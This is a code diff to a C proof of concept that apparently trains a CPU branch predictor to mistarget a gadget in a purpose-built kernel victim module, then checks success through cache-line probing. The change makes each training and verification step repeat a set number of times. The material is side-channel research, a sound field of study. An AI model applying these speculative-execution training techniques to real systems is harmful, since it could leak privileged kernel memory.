@@ -7,6 +7,8 @@
 #include "../common/kernel_victim.h"
 
 enum { SPRAYED = 1024, TRIES = 4096, ROUNDS = 8 };
+/* Some predictors give up a target only at its second miss. */
+enum { LESSONS = 2 };
 
 long ioctl_with_history(int device, unsigned request, unsigned long argument, uint32_t history);
 
@@ -18,7 +20,8 @@ static uint32_t nth_history(uint32_t n) { return (n + 1) * 0x9e3779b1U; }
 /* History is spent only on a branch that the BTB gets wrong, hence the first call. */
 static void train_under(uint32_t history) {
     ioctl_with_history(victim.device, VICTIM_CALL_GADGET, 0, 0);
-    ioctl_with_history(victim.device, VICTIM_CALL_GADGET, 1, history);
+    for (int n = 0; n < LESSONS; ++n)
+        ioctl_with_history(victim.device, VICTIM_CALL_GADGET, 1, history);
 }
 
 static void spray(uint32_t first, uint32_t count) {
@@ -30,7 +33,10 @@ static bool reaches_gadget(uint32_t history) {
     flush_line(victim.shared->probe);
     flush_line(&victim.shared->slot);
     ioctl_with_history(victim.device, VICTIM_SERVE_PLAINLY, VICTIM_PUBLIC_BYTE, history);
-    return is_cached(victim.shared->probe);
+    if (!is_cached(victim.shared->probe)) return false;
+    for (int n = 1; n < LESSONS; ++n)
+        ioctl_with_history(victim.device, VICTIM_SERVE_PLAINLY, VICTIM_PUBLIC_BYTE, history);
+    return true;
 }
 
 static bool find_trainer(uint32_t first) {
